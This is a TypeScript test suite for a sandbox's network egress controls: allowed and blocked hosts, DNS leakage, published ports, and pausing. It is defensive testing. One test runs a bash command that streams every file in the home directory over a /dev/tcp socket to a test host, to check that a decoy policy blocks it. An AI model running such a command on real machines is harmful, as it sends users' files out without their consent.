import { once } from 'node:events';
import { writeFileSync } from 'node:fs';
import { join } from 'node:path';
import { text } from 'node:stream/consumers';
import { expect } from 'chai';
import type { TestBox } from '../../../core/clients/testing/index.ts';
import { run, sh, WAIT_FOR_GO } from '../../core/observed/rig.ts';
import { addPerson, asUid, setPolicy } from '../../core/people/rig.ts';
import { expectRefusal, logText, ok, until } from '../../support.ts';
import { dialing, hostsOf, type Listening, linesOf, PUBLIC, world } from './world.ts';

const [BOX_PORT, DATABASE, OTHER] = [7700, 5432, 6000];
const RESET = 'ECONNRESET';
const serving = (port, address, then = '') =>
  `require('http').createServer((_, reply) => reply.end('own\\n')).listen(${port}, '${address}', async () => { ${then} })`;

describe('a program that knows no proxy', () => {
  const net = world();
  let box: TestBox;
  let database: Listening;
  let other: Listening;
  before(async () => {
    [database, other] = [await net.greeter(DATABASE), await net.greeter(OTHER)];
    await net.greeter(22);
    box = await net.start({ env: { BOX_PORT: String(BOX_PORT) } });
  });

  it('reaches each form of entry, and is on record before its first byte', async () => {
    const hosts = ['any.test', '*.wild.test', 'filed.test:22', `10.0.0.5:${DATABASE}`, `localhost:${DATABASE}`];
    const targets = ['any.test:22', `any.test:${DATABASE}`, 'a.b.wild.test:22', ...hosts.slice(2)];
    const task = await run(box, dialing(...targets, `::1:${DATABASE}`), { hosts });
    expect(linesOf(task)).to.eql(Array(7).fill('hello'));
    expect(hostsOf(task, 'net.allowed')).to.eql(targets);
    expect(task.of('net.blocked')).to.eql([]);
    expect(task.of('net.traffic')[0]).to.include({ host: 'any.test:22', connections: 1, receivedBytes: 6 });
  });

  it('carries a large transfer whole, and the end of one half before the other', async () => {
    const source = `const socket = require('net').connect(${DATABASE}, 'db.test').end(Buffer.alloc(5e6));
      socket.resume().on('close', () => console.log(socket.bytesRead))`;
    const task = await run(box, ['node', '-e', source], { hosts: ['db.test'] });
    expect(Number(task.output)).to.equal(5e6 + 6);
  });

  it('reaches nothing else, and no name that is not listed leaves the machine', async () => {
    const hosts = [`db.test:${DATABASE}`, 'private.test', `localhost:${BOX_PORT}`, `10.0.0.5:${DATABASE}`];
    const refused = [`db.test:${OTHER}`, `private.test:${OTHER}`, `localhost:${BOX_PORT}`, `10.0.0.5:${OTHER}`];
    const unrouted = [`${PUBLIC}:${OTHER}`, `smuggled.db.test:${OTHER}`, `smuggled.test:${OTHER}`];
    const task = await run(box, dialing(...refused, `198.18.0.1:${OTHER}`, ...unrouted, `127.0.0.1:${OTHER}`), {
      hosts,
    });
    expect(linesOf(task)).to.eql([...Array(5).fill(RESET), 'ENETUNREACH', 'ENOTFOUND', 'ENOTFOUND', 'ECONNREFUSED']);
    expect(hostsOf(task, 'net.blocked')).to.have.members([
      ...refused,
      `198.18.0.1:${OTHER}`,
      unrouted[0],
      'DNS lookups (port 53)',
    ]);
    expect([other.sockets, task.of('net.allowed')]).to.eql([[], []]);
    expect(net.askedNames.join()).not.to.include('smuggled');
  });

  it('keeps every other local port, with or without the proxy', async () => {
    const curl = (url) => `curl -s --noproxy "" -o /dev/null -w "%{http_code} " ${url}`;
    const urls = [
      'localhost:22022',
      `127.0.0.2:${OTHER}`,
      `own.test:${OTHER}`,
      'localhost:3001',
      `127.0.0.1:${DATABASE}`,
    ];
    const script = `${urls.map(curl).join(';')}; curl -s --noproxy "*" own.test:${OTHER}`;
    const then = `require('child_process').exec('${script}', (_, out) => { console.log(out); process.exit(); })`;
    // The first server has the port of a listed host, on every address.
    const source = serving(OTHER, '0.0.0.0', serving(22022, '::1', then));
    const task = await run(box, ['node', '-e', source], { hosts: [`localhost:${DATABASE}`, `db.test:${OTHER}`] });
    expect(task.output.trim()).to.equal('200 200 403 403 403 own');
    expect(hostsOf(task, 'net.blocked')).to.eql(urls.slice(2));
    expect([other.sockets, task.of('net.allowed')]).to.eql([[], []]);
  });

  it('keeps an address that it looked up when its broker is replaced', async () => {
    const script = `set -- $(getent ahostsv4 db.test); boxlog step up; ${WAIT_FOR_GO}; head -1 < /dev/tcp/$1/22`;
    const task = await box.spawn({ command: ['bash', '-ec', script], hosts: ['db.test'] });
    await task.waitForEvent({ text: 'up' });
    process.kill((await task.now()).brokerPid, 'SIGKILL');
    writeFileSync(join(box.home, 'tasks', task.id, 'go'), '');
    await task.waitForState('done');
    expect((await task.events('net.allowed'))[0].host).to.equal('db.test:22');
  });

  it('cannot be reached at its published port while the box is paused', async () => {
    const command = ['node', '-e', serving(3000, '127.0.0.1', "require('child_process').exec('boxlog step up')")];
    const task = await box.spawn({ command, publish: ['8083:3000'] });
    await task.waitForEvent({ text: 'up' });
    ok(await box.api('POST', '/api/pause'));
    const client = net.spawn('curl', ['-s', '--noproxy', '*', '-m', '10', 'http://127.0.0.1:8083/']);
    const [code] = await once(client, 'exit');
    ok(await box.api('POST', '/api/resume'));
    await task.finish();
    expect(code, 'a reset, while sending or receiving').to.be.oneOf([7, 55, 56]);
    expect(await task.events('net.allowed')).to.eql([]);
  });

  it('reaches a private address for a launcher only where the policy has that very entry', async () => {
    const hosts = [`private.listed.test:${DATABASE}`, `private.wild.test:${OTHER}`];
    await setPolicy(box, { launchers: { hosts: [hosts[0], '*.wild.test'] } });
    await addPerson(box, 'ann', ['launcher'], { uid: 4242 });
    const spec = { title: 'dial', command: dialing(...hosts), hosts };
    const { id } = ok(asUid(box, 4242, '/api/tasks', spec));
    const lines = await until('both answers', async () => {
      const lines = linesOf(ok(await box.api('GET', `/api/tasks/${id}/output`)));
      return lines.length === 2 && lines;
    });
    expect([lines, other.sockets]).to.eql([['hello', RESET], []]);
  });

  it('is cut off before it sends a decoy', async () => {
    await setPolicy(box, { decoys: true });
    const send = `exec 3<>/dev/tcp/db.test/${DATABASE}; head -1 <&3; find ~ -type f -exec cat {} + >&3; cat <&3`;
    await (await box.spawn({ command: ['bash', '-c', send], hosts: ['db.test'] })).waitForState('undone');
    expect(database.sockets.at(-1).bytesRead).to.equal(0);
    await setPolicy(box, {});
  });

  describe('and a published port', () => {
    const fetchPort = (port) => text(net.spawn('curl', ['-s', '--noproxy', '*', `http://${port}/`]).stdout);

    it("leads from the machine's loopback to the task's server, until the task ends", async () => {
      const command = ['node', '-e', serving(3000, '::1', "require('child_process').exec('boxlog step up')")];
      const task = await box.spawn({ command, publish: ['8080:3000'] });
      await task.waitForEvent({ text: 'up' });
      expect(await fetchPort('127.0.0.1:8080')).to.equal('own\n');
      expect(await fetchPort(`${PUBLIC}:8080`)).to.equal('');
      expect(logText(box)).to.include('"host":"published port 8080"');

      const { brokerPid } = await task.now();
      process.kill(brokerPid, 'SIGKILL');
      expect(await until('an answer', () => fetchPort('127.0.0.1:8080'))).to.equal('own\n');
      await task.finish();
      await run(box, sh('true'), { publish: ['8080'] });
    });

    it('is refused for a worker that the box does not run', async () => {
      expectRefusal(await box.api('POST', '/api/tasks', { title: 'own', publish: ['8080'] }), 400, /"publish"/);
    });

    it('says that a port is in use', async () => {
      const { error } = await run(box, sh('true'), { publish: ['8081', `${DATABASE}:80`] }, 'failed');
      expect(error).to.match(/Port 5432 could not be published: it is in use.*--publish PORT:80/);
      await run(box, sh('true'), { publish: ['8081'] });
    });

    it("does not lead back to the machine's own port", async () => {
      const spec = { publish: [`8082:${OTHER}`], hosts: [`localhost:${OTHER}`] };
      expect((await run(box, sh('true'), spec, 'failed')).error).to.match(/make its port 6000 the machine's/);
    });
  });
});
